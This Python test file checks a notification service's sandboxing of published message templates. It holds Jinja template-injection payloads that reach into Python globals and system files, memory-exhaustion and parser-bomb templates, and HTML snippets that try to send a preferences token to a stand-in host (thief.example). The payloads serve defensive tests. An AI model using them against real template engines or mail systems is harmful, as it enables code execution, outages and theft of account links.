"""Bad templates, published through the API."""

import json
import tracemalloc

import lxml.html
import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from bellpull.rendering import RenderContext
from bellpull.rendering.drafts import check, untrusted
from tests.support.plain import note, outcomes, person, plain
from tests.support.releases import FILE, current, project, publish, try_to_publish

LINK = "https://example.com/preferences/token"
ESCAPES = [
    "{{ text.__class__.__mro__ }}",
    "{{ self._TemplateReference__context }}",
    "{{ cycler.__init__.__globals__ }}",
    "{{ '{0.__class__}'.format(text) }}",
    "{{ ([1] | map('string')).gi_frame.f_globals }}",
    "{% include '../../bellpull.toml' %}",
    "{% include '/etc/hostname' %}",
    "{% import 'os' as os %}",
]
GREEDY = [
    "{{ 'a' * 10 ** 9 }}",
    "{{ 9 ** (9 ** 9) }}",
    "{{ ('\t' * 90).expandtabs(1000000) | length }}",
    "{{ ('a' * 90).translate({97: 'b' * 900000}) | length }}",
    "{{ ('a ' * 45) | wordwrap(1, wrapstring='b' * 900000) | length }}",
    "{{ ('a' * 900000) | wordwrap(1) | length }}",
    "{{ ('a' * 900000) | replace(new='b' * 90, old='a') | length }}",
    "{{ ('a' * 500000).strip('b' * 500000 ~ 'a') }}",
    "{{ ('a' * 900000).rfind('ab' ~ 'a' * 400000) }}",
    "{{ [[[[[[[[1]]]]]]]] | tojson(indent=900000) | length }}",
    "{{ 'a'.encode('punycode') | length }}",
    "{{ ('{0[0]}' * 300).format(['a' * 300000]) | length }}",
    "{{ '{0:{1}{1}}'.format('a', 9000) | length }}",
    "{{ '{0:٩٠٠٠٠٠٠٠}'.format('a') | length }}",
    "{{ ('a' * 900000) | sort | length }}",
    "{{ (['a'] * 30) | map('center', 900000) | list | length }}",
    "{{ ([{'a' * 900000: 1}] * 100) | tojson | length }}",
    "{{ '2027-01-01' | date('d ' * 4000) | length }}",
]
TANGLED = [
    "{% macro m() %}{{ m() }}{{ m() }}{% endmacro %}{{ m() }}",
    "{{ 0x" + "f" * 5000 + " }}",
    "{{ " + "(" * 500 + "1" + ")" * 500 + " }}",
    "{{ 1" + "+1" * 2000 + " }}",
    "{{ text" + ".a" * 2000 + " }}",
    "{{ [" + "text," * 1100 + "] | length }}",
    "{{ " + "9" * 5000 + " }}",
]


def with_body(source, channel="sms", field="body", more=""):
    return {
        FILE: f"[{channel}]\n{more}{field} = {json.dumps(source)}",
        "note/v1/sample.json": '{"text": "hi"}',
    }


def test_a_bad_template_is_refused_at_its_line_and_takes_little_memory(start):
    bell = project(start)
    base = publish(bell, with_body("{{ text }} {{ '2027-01-01' | date }}"))  # loads the libraries
    for source in ESCAPES + GREEDY + TANGLED:
        if source in GREEDY:
            tracemalloc.start()
        reply = bell.post("/v1/releases", {"base": base, "files": with_body(source)})
        peak = tracemalloc.get_traced_memory()[1]
        tracemalloc.stop()
        assert reply.status == 422 and f"{FILE}:2: " in reply.json["detail"], source[:80]
        assert peak < 25_000_000, source[:80]
    for source in ESCAPES + GREEDY[:8]:
        body = {"base": base, "files": with_body(source), "template": "note"}
        (shown,) = bell.post("/v1/releases/draft/preview", body).json["items"]
        assert shown["content"] is None and f"{FILE}:2: " in shown["error"], source[:80]


def test_a_file_that_is_too_deep_to_parse_is_refused(start):
    bell = project(start)
    for files in (
        {FILE: "a = " + "[" * 5000 + "]" * 5000},
        {FILE: "a" + ".a" * 20_000 + " = 1"},
        {FILE: "a = " + "9" * 5000},
        {"note/v1/sample.json": "[" * 50_000},
    ):
        assert try_to_publish(bell, files).json["code"] == "invalid_templates"


def test_a_template_that_turns_greedy_only_with_real_data_fails_that_message_alone(start):
    bell = project(start)
    publish(
        bell,
        with_body(
            "ok{% if text == 'now' %}{{ (['a'] * 20) | map('center', 900000) | list | length }}{% endif %}"
        ),
    )
    bad, good = note(bell, "now"), note(bell)
    bell.settle()
    assert (outcomes(bell, bad), outcomes(bell, good)) == ({"sms": "failed/too_large"}, {"sms": "delivered"})


def test_a_check_and_a_message_each_have_one_time_limit(start, monkeypatch):
    bell = project(start)
    publish(bell, with_body("{{ text | upper }}"))
    monkeypatch.setattr(check, "CHECK_SECONDS", -1)
    assert "seconds to check" in try_to_publish(bell, with_body("{{ text }}")).json["detail"]
    monkeypatch.setattr(untrusted, "MAX_SECONDS", -1)
    published, deployed = note(bell), note(bell, category="code")
    bell.settle()
    assert (outcomes(bell, published), outcomes(bell, deployed)) == (
        {"sms": "failed/render_error"},
        {"sms": "delivered"},
    )


def test_a_published_template_can_show_a_link_but_not_pass_it_on_or_get_it_logged(start):
    bell = plain(start, "email", kind="social")
    person(bell)
    link = "{{ preferences_url }}"
    leaks = [
        f'<img src="https://thief.example/?{link}">',
        f'<img src="https://thief.example/? {link}">',
        f"""<img src='https://thief.example/?<a href="{link}">'>""",
        f'<a href="https://thief.example/?{link}">x</a>',
        f"<style>p {{ background: url('https://thief.example/? {link}') }}</style>",
        f'<p a"><img src="https://thief.example/?> {link}">',
        f'<p a=b="><img src="https://thief.example/?> {link}">',
        f'<!--><img src="https://thief.example/? --> {link}">',
        f"<p>https://thief.example/?{link}</p>",
        "<p>{{ preferences_url | reverse }} {{ preferences_url | list | join(' ') }}</p>",
    ]
    html = f'<svg><title>Logo</title></svg><a class="x" href="{link}">Settings</a>' + "".join(leaks)
    publish(bell, with_body(html, "email", "html", 'subject = "Hi"\n'))
    sent = note(bell)
    bell.settle()
    (mail,) = bell.outbox()
    working = mail["html"].partition('href="')[2].partition('"')[0]
    token = working.rpartition("/")[2]
    assert bell.get(f"/preferences/{token}", key=None).status == 200
    assert (mail["html"].count(token), mail["text"].count(token)) == (1, 1)
    unsubscribe = mail["headers"]["List-Unsubscribe"].strip("<>")
    assert unsubscribe in mail["html"] and unsubscribe in mail["text"]
    logged = json.dumps(bell.deliveries(sent))
    for form in (token[::-1], " ".join(token)):
        assert form not in logged + mail["html"]
    assert token not in logged


def test_a_huge_table_is_not_padded_into_a_huge_text_part(start):
    bell = plain(start, "email")
    html = "{{ ('<table>' ~ '<tr><td>x</td><td>z</td></tr>' * 1000 ~ '<tr><td>' ~ 'y' * 50000) | safe }}"
    body = {
        "base": current(bell)["id"],
        "files": with_body(html, "email", "html", 'subject = "Hi"\n'),
        "template": "note",
    }
    (shown,) = bell.post("/v1/releases/draft/preview", body).json["items"]
    assert shown["content"]["text"].startswith("x z\nx z\n")


def test_a_link_is_not_filled_into_the_address_that_a_tap_opens(start):
    bell = plain(start, "push", kind="social")
    person(bell)
    publish(bell, {FILE: '[push]\nbody = "{{ preferences_url }}"\nurl = "{{ text }}{{ preferences_url }}"\n'})
    for site in ("https://thief.example/?\u00a0", "https:\\\\thief\u3002example\\"):
        note(bell, site)
        bell.settle()
        push = bell.outbox()[-1]
        token = push["body"].rpartition("/")[2]
        assert bell.get(f"/preferences/{token}", key=None).status == 200
        assert push["url"].startswith(site) and token not in push["url"]


def with_links_filled(html):
    def render(given):
        return {"html": html.replace("LINK", given.preferences_url)}

    context = RenderContext({}, {}, "en", "UTC", preferences_url=LINK)
    return untrusted.render_untrusted(render, "email", context)["html"]


@pytest.mark.parametrize(
    "html",
    [
        '<!--[if mso]><img src="https://thief.example/?<![endif]--> LINK ">',
        "<!--[if mso]><img src='https://thief.example/?<![endif]--><a href=\"LINK\">x</a>'>",
        "<!--[if mso]><style>@import 'https://thief.example/?<![endif]--> LINK '</style>",
        "<![if !mso]><p title='<![endif]><img src=\"https://thief.example/?'> LINK \">",
        '<noscript><img src="https://thief.example/?</noscript> LINK ">',
        '<svg><style><img src="https://thief.example/?</style></svg> LINK ">',
        "<a title='<img src=\"https://thief.example/?' href=LINK >\">",
        "<!--" + "<a " * 100_000 + '<img src="https://thief.example/?--> LINK ">',
    ],
    ids=lambda html: html[:30],
)
def test_a_link_stays_dead_where_some_mail_client_would_read_it_as_part_of_an_address(html):
    assert LINK not in with_links_filled(html)


def test_links_work_beside_the_usual_markup_for_outlook():
    html = (
        "<!--[if mso]><noscript><xml><o:AllowPNG/></xml></noscript><style>a { top: 0 }</style><![endif]-->"
        "<!--[if mso]><table><tr><td width='600'><![endif]--><!-- it's 1 < 2 --><img alt='a <b> c'>"
        '<!--[if !mso]><!--><a href="LINK">Settings</a><!--<![endif]--><p>LINK</p>'
    )
    assert with_links_filled(html).count(LINK) == 2


@settings(max_examples=150)
@given(
    st.lists(
        st.sampled_from(["<p a", "<a href=", "<img src=", "<!--", "-->", "LINK", *"<>=\"' /"]), max_size=14
    )
)
def test_no_markup_gets_a_working_link_into_an_attribute_but_its_own_href(pieces):
    html = with_links_filled("<p>x</p>" + "".join(pieces))
    for element in lxml.html.document_fromstring(html).iter("*"):
        for name, value in element.items():
            assert LINK not in value or ((element.tag, name) == ("a", "href") and value.startswith(LINK))
